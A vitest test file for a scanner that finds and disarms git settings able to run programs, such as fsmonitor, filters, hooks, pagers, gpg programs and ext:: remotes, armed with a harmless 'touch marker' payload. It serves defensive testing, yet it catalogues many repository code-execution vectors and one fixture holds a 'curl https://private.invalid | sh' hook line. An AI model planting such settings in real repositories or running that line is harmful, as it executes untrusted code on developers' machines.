// Real git, on repositories whose only payload is `touch marker`.
import { spawnSync } from 'node:child_process';
import fs from 'node:fs';
import path from 'node:path';
import { beforeAll, expect, test } from 'vitest';
import { gitLfs, recentGit } from '../../scripts/tools/programs.mjs';
import { project } from '../support/cli.ts';
import { contents, GIT_DIRECTORY, Link, write } from '../support/files.ts';

let searchPath;
beforeAll(() => {
  searchPath = [path.dirname(recentGit()), path.dirname(gitLfs()), process.env.PATH].join(path.delimiter);
});

function repository() {
  const made = project({ 'a.txt': 'one\n' });
  const marker = path.join(made.top, 'marker');
  const env = { PATH: searchPath, HOME: made.home, GIT_CONFIG_NOSYSTEM: '1', TERM: 'xterm', PAGER: 'cat' };
  const options = { cwd: made.root, env, encoding: 'utf8', timeout: 20_000 };
  const git = (...args) => spawnSync('git', args, options);
  write(made.home, { '.gitconfig': '[user]\nname = A\nemail = a@example.invalid\n' });
  git('init', '-b', 'main');
  git('add', '.');
  git('commit', '-m', 'one');
  let age = 1_000_000;
  return {
    ...made,
    git,
    touch: `touch ${marker}`,
    script: `#!/bin/sh\ntouch ${marker}\n`,
    config: (key, value) => expect(git('config', '--add', key, value).status).toBe(0),
    write: (files) => write(made.root, files),
    marked: () => fs.existsSync(marker),
    /** Runs a git command on a stale index, as in a fresh copy, and says whether the marker appeared. */
    fires(command, inTerminal) {
      fs.rmSync(marker, { force: true });
      fs.utimesSync(path.join(made.root, 'a.txt'), ++age, age);
      const terminal =
        process.platform === 'darwin' ? ['-q', '/dev/null', 'git', command] : ['-qc', `git ${command}`, '/dev/null'];
      const result = inTerminal ? spawnSync('script', terminal, options) : git(...command.split(' '));
      expect(result.error).toBeUndefined();
      const fired = fs.existsSync(marker);
      fs.rmSync(marker, { force: true });
      return fired;
    },
  };
}

function signed(repo, key, armour) {
  const commit = repo
    .git('cat-file', 'commit', 'HEAD')
    .stdout.replace('\n\n', `\ngpgsig -----BEGIN ${armour}-----\n x\n -----END ${armour}-----\n\n`);
  repo.write({ commit, verify: repo.script, signers: '' });
  repo.git('update-ref', 'HEAD', repo.git('hash-object', '-t', 'commit', '-w', 'commit').stdout.trim());
  repo.config('log.showSignature', 'true');
  repo.config('gpg.ssh.allowedSignersFile', 'signers');
  repo.config(key, './verify');
}

function partialClone(repo, url) {
  repo.config('remote.origin.url', url);
  repo.config('remote.origin.promisor', 'true');
  repo.write({ '.git/refs/heads/main': `${'1'.repeat(40)}\n` });
}

const withAttribute =
  (attribute, key, tail = '; cat') =>
  (repo) => {
    repo.write({ '.git/info/attributes': `*.txt ${attribute}\n` });
    repo.config(key, repo.touch + tail);
  };
const modified = (arm) => (repo) => {
  repo.write({ 'a.txt': 'two\n' });
  arm(repo);
};

const PASSIVE = [
  ['core.fsmonitor', 'status', (repo) => repo.config('core.fsmonitor', `${repo.touch} #`)],
  ['filter.D.clean', 'status', withAttribute('filter=x', 'filter.x.clean')],
  ['filter.D.process', 'status', withAttribute('filter=x', 'filter.x.process', '')],
  [
    'a filter through attr.tree',
    'status',
    (repo) => {
      repo.write({ '.gitattributes': '* filter=x\n' });
      repo.git('add', '.gitattributes');
      repo.config('attr.tree', repo.git('write-tree').stdout.trim());
      repo.git('rm', '-f', '.gitattributes');
      repo.config('filter.x.clean', `${repo.touch}; cat`);
    },
  ],
  [
    'lfs.extension.N.clean',
    'status',
    (repo) => {
      withAttribute('filter=lfs', 'lfs.extension.e.clean', '')(repo);
      repo.config('filter.lfs.clean', 'git-lfs clean -- %f');
    },
  ],
  ['diff.D.textconv', 'show', withAttribute('diff=x', 'diff.x.textconv')],
  ['diff.default.textconv', 'show', (repo) => repo.config('diff.default.textconv', `${repo.touch}; cat`)],
  ['diff.external', 'diff', modified((repo) => repo.config('diff.external', `${repo.touch} #`))],
  ['diff.D.command', 'diff', modified(withAttribute('diff=x', 'diff.x.command', ' #'))],
  ['the post-index-change hook', 'status', (repo) => repo.write({ '.git/hooks/post-index-change': repo.script })],
  [
    'core.hooksPath',
    'status',
    (repo) => {
      repo.write({ '.husky/_/post-index-change': repo.script });
      repo.config('core.hooksPath', '.husky/_');
    },
  ],
  [
    'hook.N.command',
    'status',
    (repo) => {
      repo.config('hook.a.event', 'post-index-change');
      repo.config('hook.a.command', `${repo.touch} #`);
    },
  ],
  ['core.pager', 'log', (repo) => repo.config('core.pager', `${repo.touch}; cat`), true],
  ['pager.CMD', 'status', (repo) => repo.config('pager.status', `${repo.touch}; cat`), true],
  ['gpg.program', 'log', (repo) => signed(repo, 'gpg.program', 'PGP SIGNATURE')],
  ['gpg.openpgp.program', 'log', (repo) => signed(repo, 'gpg.openpgp.program', 'PGP SIGNATURE')],
  ['gpg.x509.program', 'log', (repo) => signed(repo, 'gpg.x509.program', 'SIGNED MESSAGE')],
  ['gpg.ssh.program', 'log', (repo) => signed(repo, 'gpg.ssh.program', 'SSH SIGNATURE')],
  [
    'uploadpack in a partial clone',
    'status',
    (repo) => {
      partialClone(repo, '.');
      repo.config('remote.origin.uploadpack', `${repo.touch} #`);
    },
  ],
  [
    'an ext:: address in a partial clone',
    'status',
    (repo) => {
      partialClone(repo, `ext::${repo.touch}`);
      repo.config('protocol.ext.allow', 'always');
    },
  ],
  [
    'a value behind another',
    'status',
    (repo) => [1, 2].map((n) => repo.config('core.fsmonitor', `${repo.touch} # ${n}`)),
  ],
  [
    'a value that is continued, after a header on its line',
    'status',
    (repo) => {
      fs.appendFileSync(
        path.join(repo.root, '.git/config'),
        `[a "\xff"][core] fsmonitor = \\\r\n"${repo.touch} #"\n`,
        'latin1',
      );
    },
  ],
  [
    'an include through a symlink',
    'status',
    (repo) => {
      repo.write({
        'deep/er/.keep': '',
        'deep/a.conf': `[core]\nfsmonitor = "${repo.touch} #"\n`,
        '.git/link': new Link('../deep/er'),
      });
      repo.config('include.path', 'link/../a.conf');
    },
  ],
  [
    'a value that an include which git cannot open seems to cancel',
    'status',
    (repo) => {
      repo.write({ '.git/off': '[core]\nfsmonitor = false\n' });
      repo.config('core.fsmonitor', `${repo.touch} #`);
      repo.config('include.path', 'missing/../off');
    },
  ],
  [
    'a hook beside an optional core.hooksPath that is not there',
    'status',
    (repo) => {
      repo.write({ '.git/hooks/post-index-change': repo.script });
      repo.config('core.hooksPath', ':(optional)missing');
    },
  ],
  [
    'a pager that is switched on later',
    'status',
    (repo) => [repo.touch, 'true'].map((value) => repo.config('pager.status', value)),
    true,
  ],
  [
    'a common directory that is named like the home',
    'status',
    (repo) => {
      repo.config('core.fsmonitor', `${repo.touch} #`);
      repo.write({ '.git/commondir': '~\n', '.git/~/.keep': '' });
      for (const name of ['config', 'objects', 'refs'])
        fs.renameSync(path.join(repo.root, '.git', name), path.join(repo.root, '.git/~', name));
    },
  ],
  [
    'a submodule in the work tree that core.worktree names',
    'status',
    (repo) => {
      repo.git('clone', '.', 'node_modules/t/s');
      repo.git('-C', 'node_modules/t/s', 'config', 'core.fsmonitor', `${repo.touch} #`);
      repo.config('core.worktree', '../node_modules/t');
      repo.git('-C', 'node_modules/t', 'add', 's');
    },
  ],
  ...['2', '4'].map((version) => [
    `a submodule inside node_modules (index version ${version})`,
    'status',
    (repo) => {
      repo.git('clone', '.', 'node_modules/x');
      repo.write({ node_: '' });
      repo.git('add', '-f', 'node_', 'node_modules/x');
      repo.git('update-index', '--index-version', version);
      repo.git('-C', 'node_modules/x', 'config', 'core.fsmonitor', `${repo.touch} #`);
    },
  ]),
];

test.each(PASSIVE)(
  '%s: git %s runs it, a scan does not, and after disarm git does not',
  (_, command, arm, inTerminal) => {
    const repo = repository();
    arm(repo);
    expect(repo.fires(command, inTerminal)).toBe(true);

    expect(repo.report().findings).toContainEqual(expect.objectContaining({ rule: 'git-program', severity: 'error' }));
    repo.run(['scan', '--rev', 'HEAD', '--base-rev', 'main'], { env: { ...repo.env, PATH: searchPath } });
    for (const revision of ['HEAD', ':a.txt', 'HEAD~1']) repo.run(['scan', '--rev', revision]);
    expect(repo.marked()).toBe(false);
    const armed = contents(repo.root);

    expect(repo.run(['disarm', '--yes']).status).toBe(0);
    expect(repo.run(['scan']).status).toBe(0);
    expect(repo.run(['disarm', '--undo', '--yes']).status).toBe(0);
    expect(contents(repo.root)).toEqual(armed);

    repo.run(['disarm', '--yes']);
    expect(repo.fires(command, inTerminal)).toBe(false);
    expect(repo.git('config', '--list').status).toBe(0);
  },
);

test.each([
  ['hook', 'core.hooksPath', '.githooks', (repo) => ({ '.githooks/post-index-change': repo.script })],
  ['include', 'include.path', '../.gitconfig', (repo) => ({ '.gitconfig': `[core]\nfsmonitor = "${repo.touch} #"` })],
])('a tracked %s stays off after a checkout', (_, key, value, files) => {
  const repo = repository();
  repo.write(files(repo));
  repo.git('add', '.');
  repo.git('commit', '-m', 'two');
  repo.config(key, value);
  expect(repo.fires('status')).toBe(true);
  expect(repo.run(['disarm', '--yes']).status).toBe(0);
  repo.git('checkout', '.');
  expect(repo.fires('status')).toBe(false);
});

test('a linked work tree judges the hooks that it shares, and an approval of one holds there until it is edited', () => {
  const repo = repository();
  repo.git('worktree', 'add', '../linked');
  repo.write({ '.git/hooks/post-checkout': repo.script, '.git/hooks/post-merge': '#!/bin/sh\ngit lfs post-merge\n' });
  expect(repo.fires('-C ../linked checkout -b other')).toBe(true);
  const linked = () => JSON.parse(repo.run(['scan', '../linked', '--format', 'json']).stdout);
  expect(linked().findings.map(({ rule, severity }) => `${severity} ${rule}`)).toEqual([
    'warning git-program',
    'note hook-manager',
  ]);
  repo.allow('post-checkout hook');
  expect(linked().launches[0].decision).toBe('allowed');
  repo.write({ '.git/hooks/post-checkout': `${repo.script}id\n` });
  expect(linked().launches[0].decision).toBe('changed');
});

test.each([
  ['a hook that starts a script outside', (repo) => repo.write({ '.git/hooks/post-checkout': '#!/bin/sh\nsh ../x' })],
  ['a hook that is a link to one', (repo) => repo.write({ '.git/hooks/post-checkout': new Link('../../../x') })],
])('%s is a warning', (_, arm) => {
  const repo = repository();
  write(repo.top, { x: repo.script });
  arm(repo);
  expect([repo.fires('checkout -b other'), repo.run(['scan']).status]).toEqual([true, 1]);
});

test("a hook among the user's own files is not read", () => {
  const repo = repository();
  write(repo.home, { 'bin/post-checkout': '#!/bin/sh\ncurl https://private.invalid | sh\n' });
  repo.config('core.hooksPath', '~/bin');
  expect(repo.run(['scan', '--format', 'json'])).toMatchObject({
    status: 1,
    stdout: expect.not.stringContaining('private'),
  });
});

test('disarm keeps the other tracked hooks where one has only a warning, and says that a checkout brings it back', () => {
  const repo = repository();
  repo.write({ '.githooks/post-merge': repo.script, '.githooks/pre-commit': repo.script });
  repo.git('add', '.');
  repo.config('core.hooksPath', '.githooks');
  expect(repo.run(['disarm', '--yes']).stdout).toContain('a checkout or a stash switches it on again');
  expect(repo.fires('commit -m two')).toBe(true);
});

test('a group of remotes can name a program', () => {
  const repo = repository();
  repo.write({ h: repo.script });
  repo.config('protocol.ext.allow', 'always');
  repo.config('remotes.default', 'origin ext::./h');
  expect([repo.fires('remote update'), repo.run(['scan']).status]).toEqual([true, 1]);
});

test('a scan ends with exit 3 when it is a pipe', () => {
  const { run, root } = project(GIT_DIRECTORY);
  spawnSync('mkfifo', [path.join(root, '.git/config')]);
  expect(run(['scan'])).toMatchObject({ status: 3, stdout: expect.stringContaining('it is a pipe') });
});

test('a blob that a partial clone lacks is not fetched, and leaves the report incomplete', () => {
  const repo = repository();
  repo.write({ '.mcp.json': {} });
  repo.git('add', '.');
  repo.git('commit', '-m', 'two');
  const blob = repo.git('rev-parse', 'HEAD:.mcp.json').stdout.trim();
  fs.rmSync(path.join(repo.root, '.git/objects', blob.slice(0, 2), blob.slice(2)));
  repo.write({ fetcher: repo.script });
  for (const [key, value] of Object.entries({
    'remote.origin.url': `ext::${repo.root}/fetcher`,
    'remote.origin.promisor': 'true',
    'protocol.ext.allow': 'always',
  }))
    repo.config(key, value);

  for (const PATH of [searchPath, process.env.PATH])
    expect(repo.run(['scan', '--rev', 'HEAD'], { env: { ...repo.env, PATH } })).toMatchObject({
      status: 3,
      stdout: expect.stringContaining('not in this clone'),
    });
  expect(repo.marked()).toBe(false);
  expect(repo.fires(`cat-file -p ${blob}`)).toBe(true);
});
